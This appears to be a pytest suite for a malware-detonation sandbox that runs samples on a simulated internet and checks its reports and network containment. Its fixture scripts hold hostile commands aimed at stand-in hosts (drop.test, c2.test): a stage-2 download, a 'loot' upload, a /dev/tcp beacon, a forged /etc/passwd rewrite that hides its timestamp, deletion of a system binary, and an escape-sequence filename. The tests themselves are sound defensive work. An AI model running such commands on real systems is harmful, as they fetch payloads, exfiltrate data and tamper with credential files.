"""One file, run on a fake internet."""

import hashlib
import json
import struct

from harness import wait_until

SAMPLE = """#!/bin/sh
curl -sk https://drop.test/stage2 -o /tmp/stage2
curl -s -d "loot=$1" http://{address}/upload >/dev/null
bash -c 'echo beacon >/dev/tcp/drop.test/4444'
touch -r /etc/passwd /tmp/clock; sed 's/root/toor/' /etc/passwd >/tmp/new
cat /tmp/new >/etc/passwd; touch -r /tmp/clock /etc/passwd; rm /tmp/clock /tmp/new
rm /usr/bin/find
touch "$(printf '/tmp/odd\\033[2J\\nname')"
echo done; exit 3
"""


def frames_in(pcap):
    assert pcap[:4].hex() == "a1b2c3d4"
    at = 24
    while at < len(pcap):
        (size,) = struct.unpack_from("!I", pcap, at + 8)
        yield pcap[at + 16 : at + 16 + size]
        at += 16 + size
    assert at == len(pcap)


def test_it_reports_requests_and_changes_and_nothing_leaves(kosa8, internet, tmp_path):
    servers = [internet.https("drop.test"), internet.http("drop.test")]
    servers.append(internet.tcp("drop.test", 4444))
    sample = tmp_path / "sample.sh"
    sample.write_text(SAMPLE.format(address=servers[0].address))
    flags = ["-u", "root", "--timeout", "2m"]
    result = kosa8("detonate", "--json", *flags, "sample.sh", "--", "gold", cwd=tmp_path)
    report = json.loads(result.stdout)

    assert (report["status"], report["stdout"], report["problems"]) == (3, "done\n", [])
    assert report["sha256"] == hashlib.sha256(sample.read_bytes()).hexdigest()
    requests = {(each["protocol"], each.get("path")) for each in report["requests"]}
    assert requests >= {("dns", None), ("https", "/stage2"), ("http", "/upload"), ("tcp", None)}
    assert {each["path"]: each["change"] for each in report["files"]} == {
        "/etc/passwd": "modified",
        "/tmp/odd\\x1b[2J\\x0aname": "added",
        "/tmp/stage2": "added",
        "/usr/bin/find": "deleted",
    }
    assert any(b"loot=gold" in each for each in frames_in((tmp_path / report["pcap"]).read_bytes()))
    assert [server.connections for server in servers] == [[], [], []]
    assert "drop.test" not in internet.dns.queries
    kosa8("sandbox", "inspect", report["sandbox"], check=1)


def test_a_sample_that_never_ends_is_stopped_and_reported(kosa8, tmp_path):
    (tmp_path / "loop").write_text(
        "#!/bin/sh\nprintf '\\033[2J'\nwget -q http://c2.test/hi\nsleep 999"
    )
    report = kosa8("detonate", "--image=busybox", "--timeout=5s", "loop", cwd=tmp_path).stdout
    assert all(
        part in report for part in ("timed out", "GET c2.test:80/hi", "/tmp/hi", "loop.pcap")
    )
    assert "\033" not in report


def test_an_interrupted_run_leaves_no_sandbox_and_no_file(kosa8, tmp_path):
    (tmp_path / "loop").write_text("#!/bin/sh\nsleep 999")
    before = kosa8("sandbox", "ls", "-q").stdout
    with kosa8.popen("detonate", "--image=busybox", "loop", cwd=tmp_path) as process:
        wait_until(lambda: kosa8("sandbox", "ls", "-q").stdout != before)
        process.terminate()
    assert kosa8("sandbox", "ls", "-q").stdout == before
    assert [path.name for path in tmp_path.iterdir()] == ["loop"]


def test_bad_input_is_refused_and_no_file_is_overwritten(kosa8, tmp_path):
    (tmp_path / "sample").write_text("#!/bin/sh\n")
    (tmp_path / "sample.pcap").write_text("earlier")
    assert "--pcap" in kosa8("detonate", "sample", cwd=tmp_path, check=1).stderr
    assert (tmp_path / "sample.pcap").read_text() == "earlier"
    assert "No such file" in kosa8("detonate", "absent", cwd=tmp_path, check=1).stderr
    assert "regular file" in kosa8("detonate", tmp_path, check=2).stderr
    kosa8("detonate", "--image=absent", "--pcap=new.pcap", "sample", cwd=tmp_path, check=1)
    assert not (tmp_path / "new.pcap").exists()
